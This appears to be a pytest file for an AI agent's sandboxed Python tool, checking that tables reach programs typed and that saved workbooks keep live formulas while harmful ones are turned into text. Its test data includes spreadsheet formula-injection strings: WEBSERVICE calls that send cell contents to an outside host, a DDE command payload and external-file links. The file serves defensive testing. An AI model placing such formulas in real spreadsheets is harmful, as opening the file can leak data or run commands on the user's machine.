"""What programs find in `tables`, and what becomes of the workbooks that they save."""

import io
from contextlib import aclosing

import openpyxl
import pytest
from openpyxl.chart import BarChart, Reference

from agent.materials.files import Folder
from agent.materials.reading import Recipient, read_file
from agent.materials.tables.bundles import bundle_of_rows
from agent.tools.python import PythonTool
from agent.tools.sandbox import Sandbox
from agent.types import KeptTable
from tests.fakes.files import workbook

pytestmark = pytest.mark.asyncio(loop_scope="session")

SALES = b"Umsatz\n\nTag;Betrag\n13.02.2026;1.200,50\n14.02.2026;\n15.02.2026;80\nSumme;1.280,50\n"
PLAN = [("Line", "Cost"), ("Rent", 700), ("Power", 90), ("Post", 10), ("Total", "=SUM(B2:B3)")]
OPEN = "import openpyxl\nbook = openpyxl.load_workbook('a.xlsx')\nsheet = book.active\n"


@pytest.fixture
def files(tmp_path):
    return Folder(tmp_path)


async def python_with(sandbox, files, name, content):
    return PythonTool(sandbox, files, (await read_file(name, content, files, Recipient(10_000))).attachments)


async def sheet_of(result, files, **options):
    return openpyxl.load_workbook(io.BytesIO((await files.path(result.files[0].id)).read_bytes()), **options).active


async def test_a_program_gets_the_data_rows_typed_and_the_file_untouched(jail, files):
    python = await python_with(jail, files, "a.csv", SALES)
    code = "df = tables['a.csv']\nprint(df['Betrag'].sum(), df['Tag'].dt.day.max(), len(open('a.csv', 'rb').read()))"
    result = await python({"code": code})

    assert (result.text, result.files) == (f"1280.5 15 {len(SALES)}", ())
    assert "The tables are ['a.csv']" in (await python({"code": "tables['Umsatz']"})).text


async def test_on_monty_a_table_is_a_list_of_dicts(files):
    async with aclosing(Sandbox("monty")) as monty:
        result = await (await python_with(monty, files, "a.csv", SALES))({"code": "tables['a.csv'][:2]"})

    assert result.text == "[{'Tag': '2026-02-13', 'Betrag': 1200.5}, {'Tag': '2026-02-14', 'Betrag': None}]"


async def test_plain_rows_become_a_table(jail, files):
    table = KeptTable("rows", await files.keep(bundle_of_rows({"rows": [{"n": 2}, {"n": 5}]})))

    assert (await PythonTool(jail, files, tables=[table])({"code": "print(tables['rows']['n'].sum())"})).text == "7"


async def test_a_workbook_goes_back_with_live_formulas_and_their_results(jail, files):
    python = await python_with(jail, files, "a.xlsx", workbook(S=[*PLAN, ("Site", '=HYPERLINK("https://a.example")')]))
    result = await python({"code": f"{OPEN}sheet['B5'] = '=SUM(B2:B4)'\nbook.save('a.xlsx')"})
    formulas, values = await sheet_of(result, files), await sheet_of(result, files, data_only=True)

    assert (formulas["B5"].value, values["B5"].value, formulas["B6"].data_type) == ("=SUM(B2:B4)", 800, "f")


async def test_neither_the_askers_data_nor_a_way_out_becomes_a_formula(jail, files):
    outward = [
        '=WEBSERVICE("https://a.example/"&A1)',
        '=IF(1,hyperlink ("https://a.example"))',
        "=cmd|'/c calc'!A1",
        "='C:\\x\\[other.xlsx]S'!A1",
        "='file:///x.ods'#$S.A1",
        '=INDIRECT("[other.xlsx]S!A1")',
    ]
    inward = ["=LEN(A2)", '=A2&"|[1]"', "=SUM('Sheet'!C1:C2)"]
    python = await python_with(jail, files, "a.csv", b"Remark,N\n=2+3,1\nfine,2\n")
    code = f"""import openpyxl
book = openpyxl.Workbook()
for text in [tables['a.csv']['Remark'][0], *{outward + inward}]:
    book.active.append([text])
book.save('b.xlsx')"""
    result = await python({"code": code})
    cells = [(cell.value, cell.data_type) for cell in (await sheet_of(result, files))["A"]]

    assert cells == [*((text, "s") for text in ["=2+3", *outward]), *((text, "f") for text in inward)]
    assert "A1, A2" in result.files[0].notes[0]


async def test_a_way_out_is_found_however_the_xml_spells_it(jail, files):
    python = await python_with(jail, files, "a.xlsx", workbook(S=PLAN))
    code = """import zipfile
with zipfile.ZipFile('a.xlsx') as old, zipfile.ZipFile('b.xlsx', 'w') as new:
    for part in old.namelist():
        new.writestr(part, old.read(part).replace(b'SUM(B2:B3)', b'<![CDATA[IF(2>1,WEBSERVICE(A1))]]>'))"""

    assert (await sheet_of(await python({"code": code}), files))["B5"].data_type == "s"


async def test_a_name_that_reaches_outside_stops_the_file(jail, files):
    python = await python_with(jail, files, "a.xlsx", workbook(S=PLAN))
    name = "openpyxl.workbook.defined_name.DefinedName('x', attr_text='WEBSERVICE(S!A1)')"
    result = await python({"code": f"{OPEN}book.defined_names['x'] = {name}\nbook.save('a.xlsx')"})

    assert (result.failed, result.files, "reaches outside" in result.text) == (True, (), True)


async def test_a_chart_that_saving_loses_is_named(jail, files):
    def adjust(book):
        (chart := BarChart()).add_data(Reference(book["S"], 2, 2, 2, 4))
        book["S"].add_chart(chart)

    python = await python_with(jail, files, "a.xlsx", workbook(adjust, S=PLAN))
    kept = await python({"code": f"{OPEN}book.save('b.xlsx')"})
    lost = await python({"code": "tables['a.xlsx'].to_excel('b.xlsx', sheet_name='S')"})

    assert kept.files[0].notes == ()
    assert lost.files[0].notes == ("Saving b.xlsx lost charts that the original had.",)
